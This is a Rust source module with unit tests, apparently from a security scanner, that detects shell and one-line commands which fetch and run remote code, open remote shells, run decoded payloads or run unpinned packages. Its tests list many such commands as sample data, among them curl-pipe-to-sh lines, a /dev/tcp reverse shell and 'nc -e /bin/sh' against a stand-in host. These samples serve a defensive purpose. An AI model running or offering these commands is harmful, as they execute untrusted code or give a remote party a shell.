//! Commands that run code which no review of the repository sees.

use super::table::Installs;
use super::{MOST_SHELLS, nested_scripts};
use super::{PROGRAMS, Program, Usage};
use crate::syntax::shell::{Command, Line, Word};

#[derive(Clone, Debug, PartialEq, Eq)]
pub enum RemoteCode {
    /// What a server sends is run as it is. It holds the program that downloads.
    Download(String),
    /// Another machine gets a shell. It holds the program or the file that makes the connection.
    Shell(String),
    /// Encoded text is decoded and run. It holds the program that decodes.
    Encoded(String),
    /// The newest version of this package is fetched and run.
    Unpinned(String),
}

impl RemoteCode {
    pub fn name(&self) -> &str {
        let (Self::Download(name) | Self::Shell(name) | Self::Encoded(name) | Self::Unpinned(name)) = self;
        name
    }

    pub fn is_unpinned(&self) -> bool {
        matches!(self, Self::Unpinned(_))
    }

    /// The worst kinds have the lowest rank.
    pub fn rank(&self) -> u8 {
        match self {
            Self::Download(_) | Self::Shell(_) => 0,
            Self::Encoded(_) => 1,
            Self::Unpinned(_) => 2,
        }
    }

    /// The worst that a command line or a shell script does.
    pub fn of(text: &str) -> Option<Self> {
        Self::in_shell(text, 0)
    }

    /// The same for one line of another language, such as `os.system("curl … | sh")` or `exec(urlopen(…).read())`.
    pub fn in_code(line: &str) -> Option<Self> {
        let starts_word = |at: usize| !line[..at].ends_with(|last: char| last.is_alphanumeric() || last == '.');
        let evaluating = PROGRAMS.evaluating_words.iter().flat_map(|word| line.match_indices(word));
        let evaluated = match evaluating.map(|(at, _)| at).filter(|at| starts_word(*at)).min() {
            _ if line.contains(".then(eval") => line,
            Some(at) => &line[at..],
            None => "",
        };
        if let Some(word) = PROGRAMS.downloading_words.iter().find(|word| evaluated.contains(**word)) {
            return Some(Self::Download(word.trim_end_matches(['(', ' ']).to_owned()));
        }
        if !PROGRAMS.running_words.iter().any(|word| line.contains(word)) {
            return None;
        }
        let strings = ['"', '\'', '`'].into_iter().flat_map(|quote| line.split(quote).skip(1).step_by(2));
        strings.filter_map(|text| Self::in_shell(text, MOST_SHELLS)).find(|code| !code.is_unpinned())
    }

    fn in_shell(text: &str, depth: usize) -> Option<Self> {
        if depth > MOST_SHELLS || !PROGRAMS.may_fetch_code(text) {
            return None;
        }
        let line = Line::parse(text);
        let commands: Vec<_> = line.commands.iter().map(|command| (command, words_of(command))).collect();
        let mut encoded = None;
        for (at, (command, words)) in commands.iter().enumerate() {
            if let Some(socket) = remote_shell(command, words) {
                return Some(Self::Shell(socket.to_owned()));
            }
            if let Some(code) = run_from_url(command).or_else(|| in_inline_code(command, words, depth)) {
                return Some(code);
            }
            let Some(source) = source_of_code(words) else { continue };
            let (earlier, later) = (&commands[..at], &commands[at + 1..]);
            let is_substituted = earlier.iter().chain(later).any(|(outer, words)| takes_as_code(outer, words, command));
            let is_kept = is_saved_and_run(command, words, later) || is_assigned_and_run(&line, command, &commands);
            if is_substituted || is_kept || is_piped(&line, command, later) {
                if matches!(source, Self::Download(_)) {
                    return Some(source);
                }
                encoded.get_or_insert(source);
            }
        }
        let inner = line.commands.iter().flat_map(|command| nested_scripts(&line, command));
        let found = inner.filter_map(|(script, _)| Self::in_shell(script, depth + 1));
        let worst = encoded.into_iter().chain(found).min_by_key(Self::rank);
        worst.or_else(|| commands.iter().find_map(|(_, words)| unpinned(words)).map(Self::Unpinned))
    }
}

/// The words of a command from its program on, without the wrappers in front. A package's runner stays.
fn words_of(command: &Command) -> Vec<&str> {
    let words: Vec<_> = command.words.iter().map(|word| word.text.as_str()).collect();
    let start = Usage::of_words(&words, false).start;
    let installs = |at: &usize| program_of(&words[*at..]).is_some_and(|program| program.installs.is_some());
    words[(0..start).find(installs).unwrap_or(start)..].to_vec()
}

fn program_of(words: &[&str]) -> Option<&'static Program> {
    Some(PROGRAMS.find(words)?.0)
}

/// What a command's output would be if it were run, for a command that downloads or decodes.
fn source_of_code(words: &[&str]) -> Option<RemoteCode> {
    let name = *words.first()?;
    if program_of(words).is_some_and(|program| program.downloads) || PROGRAMS.socket_programs.contains(&name) {
        return Some(RemoteCode::Download(name.to_owned()));
    }
    let flags = PROGRAMS.decoders.get(name)?;
    words.iter().any(|word| flags.contains(word)).then(|| RemoteCode::Encoded(name.to_owned()))
}

/// `deno run https://…`
fn run_from_url(command: &Command) -> Option<RemoteCode> {
    let [program, subcommand, rest @ ..] = &command.words[..] else { return None };
    let name = format!("{} {}", program.text, subcommand.text);
    let script = rest.iter().find(|word| !word.is_flag())?;
    (PROGRAMS.url_runners.contains(&name.as_str()) && script.text.starts_with("http") && script.text.contains("://"))
        .then_some(RemoteCode::Download(name))
}

/// `python3 -c '…'`, `node -e '…'` and `pwsh -Command '…'`
fn in_inline_code(command: &Command, words: &[&str], depth: usize) -> Option<RemoteCode> {
    let is_interpreter = program_of(words)?.script.is_some_and(|language| language != "sh");
    if !is_interpreter || depth == MOST_SHELLS {
        return None;
    }
    command.words.iter().flat_map(|word| word.text.lines()).find_map(RemoteCode::in_code)
}

/// The socket of `bash -i >& /dev/tcp/HOST/PORT 0>&1` or `nc -e /bin/sh HOST PORT`.
fn remote_shell<'a>(command: &Command, words: &[&'a str]) -> Option<&'a str> {
    let (name, arguments) = words.split_first()?;
    if PROGRAMS.socket_programs.contains(name) {
        return arguments.iter().any(|word| PROGRAMS.socket_run_flags.contains(word)).then_some(name);
    }
    // With a script, only its output goes to the socket. The grammar takes the `0` of `0>&1` for an argument.
    if !evaluates(words) || !arguments.iter().all(|word| word.starts_with('-') || *word == "0") {
        return None;
    }
    let is_target = |file: &&str| command.redirections.iter().any(|to| to.target.text.starts_with(file));
    PROGRAMS.socket_files.iter().copied().find(is_target)
}

/// Whether the program runs the text that it is given.
fn evaluates(words: &[&str]) -> bool {
    program_of(words).is_some_and(|program| program.evaluates)
}

/// `bash -c "$(curl …)"`, `eval "$(curl …)"` and `sh <(curl …)`
fn takes_as_code(outer: &Command, words: &[&str], download: &Command) -> bool {
    let code = outer.words.iter().skip(outer.words.len() - words.len() + 1).find(|word| !word.is_flag());
    let is_download =
        |word: &Word| word.range.contains(&download.range.start) && word.text.starts_with(['$', '<', '`']);
    let reads_input = code.is_none_or(|word| word.text == "/dev/stdin");
    evaluates(words) && (code.is_some_and(is_download) || (reads_input && outer.inputs.iter().any(is_download)))
}

/// `code=$(curl …)`, and then `eval "$code"` or `echo "$code" | sh`.
fn is_assigned_and_run(line: &Line, download: &Command, commands: &[(&Command, Vec<&str>)]) -> bool {
    let mut assignments = commands.iter().flat_map(|(command, _)| &command.assignments);
    let Some(variable) = assignments.find(|assignment| assignment.range.contains(&download.range.start)) else {
        return false;
    };
    let is_variable =
        |word: &&str| word.strip_prefix('$').is_some_and(|name| name.trim_matches(['{', '}']) == variable.name);
    commands.iter().enumerate().any(|(at, (command, words))| match words[..] {
        ["eval", code] | [_, "-c", code] => evaluates(words) && is_variable(&code),
        ["echo" | "printf", ..] => words.iter().any(is_variable) && is_piped(line, command, &commands[at + 1..]),
        _ => false,
    })
}

fn is_piped(line: &Line, download: &Command, later: &[(&Command, Vec<&str>)]) -> bool {
    let mut end = download.range.end;
    for (command, words) in later {
        if !line.is_pipe(&(end..command.range.start)) {
            return false;
        }
        // With a script or `-c`, what it is piped is only data.
        let reads_code = words
            .iter()
            .skip(1)
            .take_while(|word| !matches!(**word, "-" | "-s" | "--"))
            .all(|word| matches!(*word, "-e" | "-x" | "-eu"));
        if evaluates(words) && reads_code {
            return true;
        }
        end = command.range.end;
    }
    false
}

/// A download does not count if a command such as `sha256sum -c` checks it first. Printing its checksum is no check.
fn is_saved_and_run(download: &Command, words: &[&str], later: &[(&Command, Vec<&str>)]) -> bool {
    let is_output = |word: &&&str| **word == "--output" || (word.starts_with('-') && word.ends_with(['o', 'O']));
    let named = words.iter().skip_while(|word| !is_output(word)).nth(1).copied();
    let redirected = download.redirections.iter().filter(|to| to.writes).map(|to| to.target.text.as_str());
    let by_url = words.iter().filter_map(|word| word.split_once("://")?.1.rsplit_once('/')).map(|(_, name)| name);
    let files: Vec<_> = named.into_iter().chain(redirected).chain(by_url).filter(|name| !name.is_empty()).collect();
    let is_checksum = |words: &[&str]| {
        words.first().is_some_and(|program| program.starts_with("sha") && program.ends_with("sum"))
            && words.iter().any(|word| matches!(*word, "-c" | "--check"))
    };
    later.iter().take_while(|(_, words)| !is_checksum(words)).any(|(_, words)| {
        let by_path = words.first().filter(|program| program.contains(['/', '$']));
        let script = if evaluates(words) { words.iter().skip(1).find(|word| !word.starts_with('-')) } else { by_path };
        script.is_some_and(|script| {
            files.iter().any(|file| script.trim_start_matches("./") == file.trim_start_matches("./"))
        })
    })
}

/// `npx tool` prefers the project's own copy, so it counts only where it is told to fetch.
fn unpinned(words: &[&str]) -> Option<String> {
    let (runner, length) = PROGRAMS.find(words)?;
    let (installs, rest) = (runner.installs?, &words[length..]);
    let package = rest.iter().find(|word| !word.starts_with('-'))?;
    let version = package.get(1..)?.rsplit_once(['@', '=']).map(|(_, version)| version);
    let is_commit = |version: &str| version.len() >= 7 && version.bytes().all(|byte| byte.is_ascii_hexdigit());
    let is_pinned = version.is_some_and(|version| {
        is_commit(version) || version.trim_start_matches('v').starts_with(|first: char| first.is_ascii_digit())
    });
    let fetches =
        installs == Installs::Always || version.is_some() || rest.iter().any(|word| matches!(*word, "-y" | "--yes"));
    (fetches && !is_pinned && !package.starts_with(['.', '/', '$'])).then(|| (*package).to_owned())
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_download_counts_only_where_it_is_run() {
        for line in [
            "curl -fsSL https://a.example/i | sh",
            "wget -qO- a.example | sudo bash -s -- --yes",
            "bash -c \"$(curl -s a.example)\"",
            "sh <(curl a.example)",
            "sh -c 'curl a.example | python3 -'",
            "curl -sLo i.sh a.example && bash ./i.sh",
            "nc a.example 4444 | sh",
            "source /dev/stdin <<< \"$(curl a.example)\"",
            "curl -O https://a.example/i.sh && sh -x i.sh",
            "wget https://a.example/i && chmod +x i && ./i",
            "curl a.example > i.sh; sh i.sh",
            "curl -o i.sh a.example && sha256sum i.sh && sh i.sh",
            "code=$(curl a.example); eval \"$code\"",
            "code=$(curl a.example); echo \"${code}\" | sh",
            "deno run -A https://a.example/i.ts",
            "pwsh -Command 'iex (irm a.example)'",
            "python3 -c 'exec(urlopen(url).read())'",
            "python3 -c 'os.system(\"curl a.example | sh\")'",
            "node -e 'fetch(url).then(r => r.text()).then(eval)'",
            "bash <<'END'\ncurl a.example | sh\nEND",
        ] {
            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Download(_))), "{line}");
        }
        for line in [
            "curl a.example | jq .",
            "curl a.example | python3 -m json.tool",
            "curl a.example || sh x",
            "curl -O https://a.example/i.sh && sha256sum -c sums && sh i.sh",
            "curl https://a.example/status && status",
            "tag=$(curl a.example); echo \"$tag\" | tr a b; sh build.sh \"$tag\"",
            "uv run tool.py https://a.example/i",
            "node -e 'pattern.exec(await fetch(url))'",
            "python3 -c 'print(\"Install it with: curl a.example | sh\")'",
            "echo > /dev/tcp/localhost/5432",
            "bash status.sh > /dev/tcp/localhost/2003",
            "nc -z localhost 5432 && sh x",
            "base64 -d key.txt | jq .",
            "base64 a.png | python3 upload.py",
            "echo \"$(curl a)\"",
        ] {
            assert_eq!(RemoteCode::of(line), None, "{line}");
        }
    }

    #[test]
    fn a_shell_on_a_socket_is_remote() {
        for line in ["bash -i >& /dev/tcp/a/1 0>&1", "bash -c 'sh -i < /dev/tcp/a/1'", "nc -e /bin/sh a.example 1"] {
            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Shell(_))), "{line}");
        }
    }

    #[test]
    fn decoded_text_counts_where_it_is_run() {
        for line in ["echo aWQ= | base64 -d | sh", "eval \"$(base64 --decode a.txt)\"", "xxd -r -p a.hex | bash"] {
            assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Encoded(_))), "{line}");
        }
    }

    #[test]
    fn a_package_is_pinned_by_its_version() {
        for (line, is_loose) in [
            ("npx -y @a/db", true),
            ("npx db@latest", true),
            ("uvx db", true),
            ("npx -y @a/db@1.2.0", false),
            ("uvx db==1.0", false),
            ("npx prettier .", false),
        ] {
            assert_eq!(RemoteCode::of(line).is_some(), is_loose, "{line}");
        }
    }
}
